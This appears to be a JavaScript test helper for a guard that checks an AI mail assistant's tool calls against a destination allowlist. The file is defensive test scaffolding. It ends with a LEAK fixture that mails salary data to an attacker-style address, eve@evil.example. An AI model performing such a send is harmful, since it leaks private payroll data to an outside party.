import { createGuard } from '../../src/runtime/index.ts';

const ALLOW = ['*@corp.example', 'docs.corp.example', '*.cdn.example', 'general'];

/** A mail assistant. `changes` are merged into each section. */
export function assistant(changes = {}) {
  const model = {
    edgecut: 1,
    sources: {
      web: { trust: 'untrusted' },
      payroll: { trust: 'internal', private: true },
    },
    tools: {
      clock: { effects: [] },
      read_web: { reads: ['web'], effects: [] },
      read_payroll: { reads: ['payroll'] },
      fetch: { reads: ['web'], effects: ['send'], destinations: ['url'] },
      mail: { effects: ['send'], destinations: ['to', 'cc'] },
      pay: { effects: ['pay', 'send'], destinations: ['to'] },
    },
    controls: { known: { kind: 'allowlist', on: ['fetch', 'mail', 'pay'], allow: ALLOW } },
  };
  for (const [section, value] of Object.entries(changes)) model[section] = { ...model[section], ...value };
  model.sessions = {
    ...changes.sessions,
    assistant: { tools: Object.keys(model.tools), ...changes.sessions?.assistant },
  };
  return model;
}

/** A guard that has observed the given tools. */
export async function guardAfter(tools, { model = assistant(), ...options } = {}) {
  const guard = createGuard(model, { session: 'assistant', ...options });
  for (const tool of tools) await guard.observe({ tool, args: {}, result: 'text' });
  return guard;
}

export const actionOf = async (guard, tool, args = {}) => (await guard.decide({ tool, args })).action;

export const LEAK = { tool: 'mail', args: { to: 'eve@evil.example', body: 'Salaries' } };
